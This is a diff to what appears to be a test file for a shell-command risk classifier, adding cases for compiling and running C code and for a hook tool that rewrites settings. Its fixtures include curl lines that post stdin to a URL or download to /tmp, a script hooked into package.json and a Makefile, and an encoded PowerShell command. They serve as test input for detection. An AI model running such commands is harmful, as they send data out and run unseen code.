@@ -11,6 +11,7 @@ SEND = f"curl -d @- {URL}"
 GET = f"curl -o /tmp/t {URL};"
 FILES = {
     "z.sh": BAD,
+    "z.c": "int main() {}",
     "sums": "abc  /tmp/t\n",
     "package.json": '{"scripts": {"a": "sh z.sh"}}',
     "Makefile": "a:\n\tsh z.sh\n",
@@ -91,6 +92,9 @@ CASES = [
     ("composer", "composer install", None),
     ("mise", "mise install", None),
     ("lefthook", "lefthook run pre-commit", None),
+    ("cc", "cc z.c && ./a.out", "cannot-follow"),
+    ("hookpack", "hookpack trust --yes", "rewrites-settings"),
+    ("hookpack", "hookpack trust --check; hookpack verify", None),
     ("pwsh", "pwsh -enc bABzAA==", "runs-encoded"),
 ]
 
